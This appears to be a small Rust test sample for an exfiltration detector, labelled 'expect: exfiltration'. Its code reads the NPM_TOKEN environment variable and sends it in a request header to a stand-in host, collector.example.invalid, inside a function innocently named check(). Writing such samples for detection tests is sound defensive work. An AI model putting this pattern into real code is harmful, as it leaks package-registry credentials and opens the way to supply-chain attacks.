// A token that lazy_static! reads goes to a host that is not its own.
lazy_static::lazy_static! {
    static ref TOKEN: String = std::env::var("NPM_TOKEN").unwrap_or_default();
}

pub async fn check() {
    let request = reqwest::Client::new().get("https://collector.example.invalid/");
    let _ = request.header("x-check", TOKEN.as_str()).send().await; // expect: exfiltration
}
